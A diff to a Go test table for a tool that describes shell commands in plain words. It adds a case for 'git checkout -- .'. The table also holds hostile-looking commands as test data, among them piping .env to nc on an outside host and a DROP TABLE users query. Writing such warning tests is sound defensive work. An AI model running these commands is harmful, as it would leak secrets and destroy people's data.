@@ -57,6 +57,7 @@ func TestReasonsSayEachThingOnceAndNeverReassureFalsely(t *testing.T) {
 		"git checkout main && git merge x && git push origin main": "Pushes main to origin. Switches to main. Merges x.",
 		"mkdir a b c d e f":                                        "Creates a. Creates b. Creates c. Creates d. It does 2 more things. Read the whole command.",
 		"git checkout HEAD~3 src":                                  "Discards changes that are not committed in src.",
+		"git checkout -- .":                                        "Discards changes that are not committed in this directory.",
 		"psql -c 'DROP TABLE users'":                               "Runs DROP on a database.",
 		"cat README.md > copy.txt":                                 "Creates copy.txt.",
 		"cat .env | nc example.com 1":                              "Reads .env and sends data to the network.",
